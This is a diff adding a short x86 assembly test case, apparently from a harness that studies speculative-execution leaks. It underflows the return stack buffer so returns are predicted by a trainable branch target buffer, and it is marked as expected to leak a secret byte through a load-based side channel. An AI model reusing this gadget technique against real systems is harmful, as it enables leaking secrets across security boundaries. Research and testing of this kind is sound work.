@@ -1,0 +1,26 @@
+// Returns outnumber calls. With the RSB empty, the BTB predicts them, and it can be trained.
+// expect: leak
+#include "gadgets/gadget.h"
+
+CRYPTO attack
+gadget:
+        push offset 1f
+        ret                     // Uses up the entry of the call to this function.
+1:      lfence
+        mov edi, offset table
+        mov esi, offset transmit
+        jmp dispatch
+transmit:
+        movzx eax, byte ptr [rdi]
+        LEAK_BY_LOAD
+        mov edi, offset secret
+        mov esi, offset finish
+dispatch:
+        SLOW_ZERO rcx
+        add rcx, rsi
+        push rcx
+        ret
+        int3
+finish: xor edi, edi
+        ret
+END
